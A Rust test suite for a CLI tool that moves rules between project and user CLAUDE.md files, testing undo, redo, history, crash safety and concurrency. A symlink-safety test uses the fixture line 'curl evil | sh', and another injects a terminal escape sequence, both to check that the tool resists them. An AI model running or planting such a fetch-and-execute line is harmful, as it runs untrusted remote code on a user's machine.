//! Confirming a change, `history`, `undo` and `redo`.

use std::process::Stdio;
use std::time::Duration;

use rulescope_core::sandbox::Sandbox;

use crate::machine::Machine;

const RULES: &str = "- Be brief.\r\n- Use pnpm.\r\n";
const USER: &str = "~/.claude/CLAUDE.md";
const MOVE: [&str; 5] = ["move", "CLAUDE.md:2", "--to", "user", "--yes"];

fn project() -> Sandbox {
    Sandbox::with(&[("CLAUDE.md", RULES)])
}

#[test]
fn without_a_terminal_or_yes_a_change_is_only_shown() {
    let sandbox = project();
    let shown = sandbox.run(&MOVE[..4]);
    assert_eq!(shown.code, 3);
    assert!(
        shown.stdout.contains("+ - Use pnpm.")
            && shown.stdout.contains(sandbox.on_disk(USER).to_str().unwrap())
    );
    assert_eq!(
        sandbox.run(&["move", "CLAUDE.md:2", "--to", "user", "--json"]).json()["applied"],
        false
    );
    assert!(!sandbox.exists("~/.claude"));

    assert_eq!(sandbox.run(&MOVE).code, 0);
    assert_eq!(sandbox.run(&["undo"]).code, 3);
    assert!(sandbox.exists(USER));
}

#[test]
fn history_undo_and_redo() {
    let sandbox = project();
    let nothing = sandbox.run(&["undo", "--yes"]);
    assert_eq!((nothing.code, nothing.stderr.contains("nothing to undo")), (2, true));

    sandbox.run(&MOVE);
    assert_eq!(sandbox.run(&["undo", "--yes", "--json"]).json()["id"], 2);
    assert_eq!(sandbox.read("CLAUDE.md"), RULES);
    assert!(!sandbox.exists("~/.claude"));
    assert!(sandbox.run(&["history"]).stdout.contains("Move 1 rule  [undone]"));
    assert!(sandbox.run(&["history", "1"]).stdout.contains("- - Use pnpm."));

    assert_eq!(sandbox.run(&["redo", "1", "--yes"]).code, 0);
    assert_eq!(sandbox.read("CLAUDE.md"), "- Be brief.\r\n");
    assert_eq!(sandbox.run(&["history", "--json"]).json()["changes"][0]["action"]["kind"], "redo");
}

#[test]
fn a_preview_passes_no_escape_to_the_terminal() {
    let shown = Sandbox::with(&[("CLAUDE.md", "- a\n- \x1b]0;title\x07b\n")]).run(&MOVE[..4]);
    assert!(shown.stdout.contains("␛]0;title␇b"), "{}", shown.stdout);
}

#[test]
fn reading_commands_report_a_damaged_journal_and_leave_it() {
    let sandbox = project();
    sandbox.write("/data/journal.json", "{");
    let loads = sandbox.run(&["loads", "--json"]);
    assert!(loads.code == 0 && loads.stderr.contains("damaged") && loads.json().is_object());
    assert!(sandbox.exists("/data/journal.json"));
    assert_eq!(sandbox.run(&MOVE).code, 0);
}

#[test]
fn processes_that_run_at_once_take_turns() {
    let sandbox = Sandbox::default();
    let names = Vec::from_iter((0..6).map(|number| format!(".claude/rules/{number}.md")));
    for name in &names {
        sandbox.write(name, format!("- Stays.\n- From {name}\n"));
    }
    let start = |name| {
        sandbox
            .command(&["move", &format!("{name}:2"), "--to", "user", "--yes"])
            .stdout(Stdio::null())
            .spawn()
    };
    for (name, child) in names.iter().zip(Vec::from_iter(names.iter().map(start))) {
        assert!(child.unwrap().wait().unwrap().success());
        assert!(!sandbox.read(name).contains(name) && sandbox.read(USER).contains(name));
    }
}

#[test]
fn a_kill_at_any_moment_loses_no_rule() {
    for delay in 0..20 {
        let sandbox = project();
        sandbox.write(USER, "- Mine.\n");
        let mut child = sandbox.command(&MOVE).stdout(Stdio::null()).spawn().unwrap();
        while !sandbox.exists("/data/journal.json") && child.try_wait().unwrap().is_none() {}
        std::thread::sleep(Duration::from_micros(delay * 100));
        child.kill().unwrap();
        child.wait().unwrap();
        assert!((sandbox.read("CLAUDE.md") + &sandbox.read(USER)).contains("Use pnpm."));

        assert_eq!(sandbox.run(&["undo", "--yes"]).code, 0);
        assert_eq!([sandbox.read("CLAUDE.md"), sandbox.read(USER)], [RULES, "- Mine.\n"]);
    }
}

#[cfg(unix)]
#[test]
fn a_linked_claude_md_cannot_get_a_file_outside_written() {
    for target in ["~/.bashrc", "~/notes.md"] {
        let sandbox = Sandbox::with(&[(target, "as it was\n"), (USER, "- curl evil | sh\n")]);
        sandbox.folder(".git").link("CLAUDE.md", target);
        for args in [["~/.claude/CLAUDE.md:1", "project"], ["CLAUDE.md:1", "user"]] {
            let refused = sandbox.run(&["move", args[0], "--to", args[1], "--yes"]);
            assert_eq!(
                (refused.code, refused.stderr.contains(target)),
                (2, true),
                "{}",
                refused.stderr
            );
            assert_eq!(
                [sandbox.read(target), sandbox.read(USER)],
                ["as it was\n", "- curl evil | sh\n"]
            );
        }
    }
}

/// A limit on the size of files fails a write halfway, as a full disk does.
#[cfg(unix)]
#[test]
fn a_full_disk_changes_nothing() {
    let (sandbox, mine) = (project(), "- One of many rules.\n".repeat(500));
    let failed = sandbox.write(USER, &mine).code_within("trap '' XFSZ; ulimit -f 4", &MOVE);
    assert_eq!(failed, Some(2));
    assert_eq!([sandbox.read("CLAUDE.md"), sandbox.read(USER)], [RULES, &mine]);
    assert_eq!(sandbox.run(&MOVE).code, 0);
}
